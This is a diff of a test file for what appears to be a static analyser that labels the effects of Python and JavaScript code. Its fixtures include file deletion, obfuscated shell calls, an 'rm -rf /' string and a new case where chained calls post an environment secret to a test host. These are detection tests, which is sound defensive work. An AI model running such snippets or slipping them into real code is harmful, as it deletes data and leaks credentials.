@@ -61,6 +61,8 @@ cases('python', 'names', [
   ['def open(p, m): pass\nopen("a", "w")'],
   ['print("os.system(1)")  # os.remove("a")'],
   ['def f():\n  yield\n'],
+  ['x = 20.\nwith a as (b, c): os.remove("part 1.")', 'delete part 1.'],
+  ['__import__(input()).system("ls")', 'shell ls'],
 ]);
 
 cases('python', 'texts', [
@@ -154,6 +156,7 @@ cases('javascript', 'names and texts', [
   ['new Function(String.fromCharCode(49, 50))()', 'javascript 12 <- decoded'],
   ['execSync("sl".split("").reverse().join(""))', 'shell ls'],
   ['const p: string = "a" as string; { const p = "b"; } fs.rmSync(p!)', 'delete a'],
+  ['export { a, type B } from "c"; d.filter((e): e is F => e)'],
   ['const v = <a onClick={() => fs.rmSync("a")} />', 'delete a'],
   ['/a/.exec("rm -rf /"); $("div p").hide(); const fs = {}; fs.rmSync("a")'],
 ]);
@@ -218,13 +221,14 @@ describe('what cannot be read', () => {
     ['length', 'x = 1\n'.repeat(200_000)],
     ['a text that doubles', `s = "ab"\n${'s = s + s\n'.repeat(60)}`],
     ['a list that doubles', `s = [1]\n${'s = s + s\n'.repeat(60)}`],
-    [
-      'calls that double',
-      Array.from({ length: 40 }, (_, n) => `def f${n}(a): f${n + 1}(a + "x"); f${n + 1}(a + "y")\n`).join('') +
-        'f0("")',
-    ],
   ])('%s meets a limit', (_name, source) => {
     expect(effectsOf(source, 'python')).toContain('unresolved limit');
+  });
+
+  test('calls that double are summed up, with their data still followed', () => {
+    const chain = Array.from({ length: 40 }, (_, n) => `def f${n}(a): f${n + 1}(a + "x"); f${n + 1}(a + "y")\n`);
+    const source = `${chain.join('')}def f40(a): requests.post(${URL}, a)\nf0(""); f0(os.environ["T"])`;
+    expect(effectsOf(source, 'python')).toContain('send body x.test <- $T');
   });
 
   test('padding does not hide an item', () => {
